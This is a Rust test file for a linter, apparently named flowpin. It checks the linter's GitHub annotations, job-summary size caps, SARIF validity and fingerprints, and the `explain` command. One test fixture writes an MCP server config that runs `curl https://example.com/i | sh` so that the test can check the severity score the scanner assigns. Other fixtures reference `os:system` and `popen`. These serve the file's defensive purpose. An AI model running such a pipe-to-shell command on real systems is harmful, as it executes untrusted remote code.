//! What GitHub demands of annotations, job summaries and SARIF, and `explain`.

pub mod formats;

use std::collections::HashSet;

use serde_json::{Value, json};

use self::formats::check_in_every_format;
use crate::support::{POLICY, Project, flow, reference};

/// A flow with `count` findings each of notes, warnings and errors, in that order.
fn noisy_flow(name: &str, count: usize) -> String {
    let each = |line: &dyn Fn(usize) -> String| (0..count).map(line).collect::<String>();
    let notes = each(&|n| format!("- flow_name: elsewhere{n}\n"));
    let warnings = each(&|n| format!("  stray{n}: 1\n"));
    let errors = each(&|n| format!("- tool_name: fetch\n  on_error: never{n}\n"));
    flow(name, &(notes + &warnings + &errors))
}

/// Findings of each severity, an existing one, and a path that needs escaping.
fn mixed_change() -> Project {
    let project = Project::with_git();
    project
        .write("old.flow.yaml", flow("old", "status: '{0} [a](b)'\n"))
        .commit();
    project
        .write("café, 100%: #1.flow.yaml", noisy_flow("new", 1))
        .write(POLICY, "exclude: [docs]\n");
    project
}

fn commands(project: &Project, args: &[&str]) -> Vec<String> {
    let log = project
        .run(&[&["check", "--format", "github"], args].concat())
        .stdout;
    log.lines()
        .filter(|line| line.starts_with("::"))
        .map(str::to_owned)
        .collect()
}

fn levels(commands: &[String]) -> Vec<&str> {
    commands
        .iter()
        .map(|command| command[2..].split(' ').next().unwrap())
        .collect()
}

#[test]
fn annotations_stay_within_githubs_caps_and_count_the_rest() {
    let expected = [["error"; 10], ["warning"; 10], ["notice"; 10]].concat();
    for (count, last) in [(10, "elsewhere9"), (12, "7 more findings")] {
        let project = Project::new();
        project.write("a.flow.yaml", noisy_flow("a", count));
        let commands = commands(&project, &[]);
        assert_eq!(levels(&commands), expected);
        assert!(commands[29].contains(last), "{}", commands[29]);
        check_in_every_format(&project, &[]);
    }
}

#[test]
fn annotations_are_for_new_findings_most_severe_first() {
    let project = mixed_change();
    let commands = commands(&project, &["--base", "HEAD"]);
    assert_eq!(levels(&commands), ["error", "error", "warning", "notice"]);
    let place = "file=café%2C 100%25%3A #1.flow.yaml,line=10,endLine=10,col=13,endColumn=19";
    assert!(
        commands[0].starts_with(&format!("::error {place},title=flow-invalid::")),
        "{}",
        commands[0]
    );
    assert!(
        commands[1].contains("title=policy-changed (review)::"),
        "{}",
        commands[1]
    );
    check_in_every_format(&project, &["--base", "HEAD"]);
}

#[test]
fn a_job_summary_stays_under_githubs_size_and_says_what_it_left_out() {
    let project = Project::new();
    for index in 0..30 {
        project.write(
            &format!("{}/{index}.flow.yaml", "long".repeat(60)),
            noisy_flow(&format!("f{index}"), 40),
        );
    }
    let page = project.run(&["check", "--format", "markdown"]).stdout;
    assert!(
        (600_000..1 << 20).contains(&page.len()),
        "{} bytes",
        page.len()
    );
    assert_eq!(
        page.matches("<details>").count(),
        page.matches("</details>").count()
    );
    assert!(
        page.lines()
            .last()
            .unwrap()
            .contains("more entries did not fit")
    );
}

fn sarif(project: &Project, args: &[&str]) -> Value {
    project
        .run(&[&["check", "--format", "sarif"], args].concat())
        .json()
}

#[test]
#[ignore = "needs the published schemas, from .ci/fetch-schemas"]
fn sarif_is_valid_under_its_schema() {
    let schema = reference("specs/sarif-schema-2.1.0.json");
    let schema: Value = serde_json::from_str(&std::fs::read_to_string(schema).unwrap()).unwrap();
    let validator = jsonschema::options()
        .should_validate_formats(true)
        .build(&schema)
        .unwrap();
    let hostile = Project::new();
    for (path, bytes) in crate::corpus::samples() {
        hostile.write(&path, bytes);
    }
    for log in [
        sarif(&mixed_change(), &["--base", "HEAD"]),
        sarif(&Project::new(), &[]),
        sarif(&hostile, &[]),
    ] {
        let errors = Vec::from_iter(validator.iter_errors(&log).map(|error| error.to_string()));
        assert!(errors.is_empty(), "{errors:?}");
    }
}

#[test]
fn sarif_has_what_code_scanning_requires() {
    let log = sarif(&mixed_change(), &["--base", "HEAD"]);
    let text = |value: &Value, pointer: &str| {
        let found = value
            .pointer(pointer)
            .and_then(Value::as_str)
            .filter(|text| !text.is_empty());
        found
            .unwrap_or_else(|| panic!("no {pointer} in {value}"))
            .to_owned()
    };
    let run = &log["runs"][0];
    assert!(text(&log, "/$schema").contains("2.1.0") && log["version"] == "2.1.0");
    assert_eq!(
        [text(run, "/tool/driver/name"), text(run, "/columnKind")],
        ["flowpin", "unicodeCodePoints"]
    );
    assert_eq!(text(run, "/automationDetails/id"), "flowpin/");
    let results = run["results"].as_array().unwrap();
    for result in results {
        let rule = &run["tool"]["driver"]["rules"][result["ruleIndex"].as_u64().unwrap() as usize];
        assert_eq!(text(rule, "/id"), text(result, "/ruleId"));
        assert!(
            text(rule, "/shortDescription/text")
                .len()
                .max(text(rule, "/fullDescription/text").len())
                <= 1024
        );
        assert!(text(rule, "/help/text").len() > text(rule, "/fullDescription/text").len());
        assert!(
            (0.1..=10.0).contains(
                &text(rule, "/properties/security-severity")
                    .parse::<f64>()
                    .unwrap()
            )
        );
    }
    let all = |pointer| Vec::from_iter(results.iter().map(|result| text(result, pointer)));
    assert_eq!(
        all("/level"),
        ["error", "note", "warning", "error", "error"]
    );
    assert_eq!(
        all("/baselineState"),
        ["new", "new", "new", "new", "unchanged"]
    );
    assert_eq!(
        all("/locations/0/physicalLocation/artifactLocation/uri")[1],
        "caf%C3%A9%2C%20100%25%3A%20%231.flow.yaml"
    );
    assert_eq!(
        HashSet::<String>::from_iter(all("/partialFingerprints/primaryLocationLineHash")).len(),
        5
    );
    let message = &all("/message/text")[4];
    assert!(
        message.contains("{{0}}") && !message.contains("]("),
        "{message}"
    );
}

#[test]
fn an_alert_keeps_its_fingerprint_when_its_line_moves() {
    let fingerprint = |text: String| {
        let log = sarif(Project::new().write("a.flow.yaml", text), &[]);
        log["runs"][0]["results"][0]["partialFingerprints"]["primaryLocationLineHash"]
            .as_str()
            .unwrap()
            .to_owned()
    };
    let text = flow("a", "input_schema_ref: os:system\n");
    assert_eq!(
        fingerprint(text.clone()),
        fingerprint(format!("# moved\n\n{text}").replace('\n', "\r\n"))
    );
    assert_ne!(
        fingerprint(text.clone()),
        fingerprint(text.replace("system", "popen"))
    );
}

#[test]
fn a_sarif_file_is_written_beside_any_format() {
    let project = mixed_change();
    let outcome = project.run(&[
        "check",
        "--format",
        "markdown",
        "--sarif",
        "out/report.sarif",
    ]);
    assert!(
        outcome.status == 1 && outcome.stdout.starts_with("###"),
        "{outcome:?}"
    );
    assert_eq!(
        serde_json::from_str::<Value>(&project.read("out/report.sarif")).unwrap(),
        sarif(&project, &[])
    );
}

#[test]
fn every_listed_rule_is_explained_and_a_slip_gets_a_suggestion() {
    let project = Project::new();
    let list = project.run(&["explain"]).stdout;
    assert!(list.lines().count() >= 47, "{list}");
    for line in list.lines() {
        let [rule, severity, ..] = Vec::from_iter(line.split_whitespace())[..] else {
            panic!("{line}")
        };
        let outcome = project.run(&["explain", rule]);
        let is_complete = outcome.stdout.starts_with(&format!("{rule} ({severity}"))
            && outcome
                .stdout
                .split_once("What to do: ")
                .is_some_and(|(_, fix)| fix.len() > 10);
        assert!(outcome.status == 0 && is_complete, "{outcome:?}");
    }
    project
        .run(&["explain", "schema-ref-denid"])
        .expect_refusal("did you mean `schema-ref-denied`?");
}

#[test]
fn a_sarif_score_is_that_of_every_result_of_its_rule() {
    let piped = json!({"command": "sh", "args": ["-c", "curl https://example.com/i | sh"]});
    let plain = json!({"command": "./serve"});
    for (servers, levels, score) in [
        (json!({"a": piped}), &["error"][..], Some("7.0")),
        (json!({"a": plain}), &["note"], Some("1.0")),
        (json!({"a": piped, "b": plain}), &["error", "note"], None),
    ] {
        let project = Project::new();
        project.write(".mcp.json", json!({"mcpServers": servers}).to_string());
        let run = &sarif(&project, &[])["runs"][0];
        let mut results = run["results"].as_array().unwrap().clone();
        results.retain(|result| result["ruleId"] == "stdio-server");
        assert_eq!(
            Vec::from_iter(results.iter().map(|result| &result["level"])),
            levels
        );
        let index = results[0]["ruleIndex"].as_u64().unwrap() as usize;
        let properties = &run["tool"]["driver"]["rules"][index]["properties"];
        assert_eq!(properties["security-severity"].as_str(), score);
    }
}
